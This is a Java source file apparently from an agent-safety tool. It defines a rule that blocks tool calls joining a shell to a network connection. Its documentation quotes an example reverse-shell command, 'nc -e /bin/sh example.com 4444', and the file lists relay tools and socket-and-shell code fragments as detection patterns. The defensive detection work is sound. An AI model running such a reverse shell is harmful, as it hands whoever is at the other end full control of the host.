package dev.agentguard.safety.network;

import dev.agentguard.api.Argument;
import dev.agentguard.api.Command;
import dev.agentguard.api.Effects;
import dev.agentguard.api.Finding;
import dev.agentguard.api.InlineCode;
import dev.agentguard.api.Level;
import dev.agentguard.api.PreToolUse;
import dev.agentguard.api.Rule;
import dev.agentguard.api.RuleSpec;
import java.util.List;
import java.util.Locale;
import java.util.stream.Stream;

/** Stops a shell from being joined to a network connection, in either direction. */
final class ReverseShell implements Rule<PreToolUse> {
  static final RuleSpec<PreToolUse> SPEC =
      RuleSpec.of("reverse-shell", PreToolUse.class, options -> new ReverseShell())
          .level(Level.BLOCK)
          .docs(
              "Stops a shell from being attached to a network connection.",
              "Whoever is at the other end could run anything here, past every guard.",
              "`nc -e /bin/sh example.com 4444`",
              "`nc -z example.com 443`");

  @Override
  public List<Finding> check(PreToolUse event) {
    return opensShell(event)
        ? List.of(
            Finding.of("This would let the other end of a connection run any command here.")
                .instead("Use ssh for remote access, or `nc -z` to test a port."))
        : List.of();
  }

  private static boolean opensShell(PreToolUse event) {
    Effects effects = event.effects();
    for (Command command : effects.commands()) {
      if (isRelay(command) && servesShell(command)) {
        return true;
      }
      if (takesCommandsFromInput(command) && isOnSocket(command, effects)) {
        return true;
      }
      if (command.program().equals("Invoke-Expression")
          && event.call().command().orElse("").toLowerCase(Locale.ROOT).contains(".tcpclient")) {
        return true;
      }
    }
    for (InlineCode code : effects.code()) {
      if (joinsShellToSocket(code.text())) {
        return true;
      }
    }
    return false;
  }

  private static boolean isRelay(Command command) {
    return switch (command.program()) {
      case "nc", "ncat", "netcat", "nc.traditional", "nc.openbsd", "telnet", "socat" -> true;
      case "openssl" -> command.operands().contains(new Argument("s_client", true));
      default -> false;
    };
  }

  private static boolean servesShell(Command relay) {
    if (relay.pipedInto().stream()
        .anyMatch(stage -> stage.runsInput() && Interpreters.isInterpreter(stage.program()))) {
      return true;
    }
    boolean shell = false;
    boolean network = !relay.program().equals("socat");
    for (String flag : List.of("-e", "-c")) {
      shell |=
          relay.valuesOf(flag).stream().anyMatch(line -> Interpreters.startsShell(line.text()));
    }
    for (Argument word : relay.arguments()) {
      String text = word.text();
      String type = text.substring(0, Math.max(0, text.indexOf(':'))).toLowerCase(Locale.ROOT);
      network |= Stream.of("tcp", "udp", "ssl", "openssl").anyMatch(type::startsWith);
      shell |=
          (type.equals("exec") || type.equals("system"))
              && Interpreters.startsShell(text.substring(type.length() + 1));
    }
    return shell && network;
  }

  private static boolean takesCommandsFromInput(Command command) {
    return Interpreters.isShell(command.program())
        && command.operands().isEmpty()
        && Stream.of("-c", "-File", "--version").noneMatch(command.flags()::contains);
  }

  /** A socket that {@code exec} opens stays open for a later shell. */
  private static boolean isOnSocket(Command shell, Effects effects) {
    if (shell.flags().contains("-i")
        && shell.pipedInto().stream().anyMatch(ReverseShell::isRelay)) {
      return true;
    }
    return effects.files().stream()
        .filter(Address::isSocket)
        .flatMap(socket -> socket.command().stream())
        .anyMatch(
            opener ->
                opener.equals(shell)
                    || opener.program().equals("exec")
                    || opener.pipedInto().contains(shell));
  }

  private static boolean joinsShellToSocket(String code) {
    return has(code, "socket", "Socket", "fsockopen", "net.connect", "'net')", "\"net\")")
        && has(code, "dup2(", "pty.spawn(", "<&", ">&S", ".fileno()", ".stdin)")
        && has(code, "/sh", "/bash", "\"sh\"", "'sh'", "\"bash\"", "'bash'", "sh -i")
        // A script that writes or edits code like this is longer, and opens no connection.
        && code.length() < 1000;
  }

  private static boolean has(String code, String... parts) {
    for (String part : parts) {
      if (code.contains(part)) {
        return true;
      }
    }
    return false;
  }
}
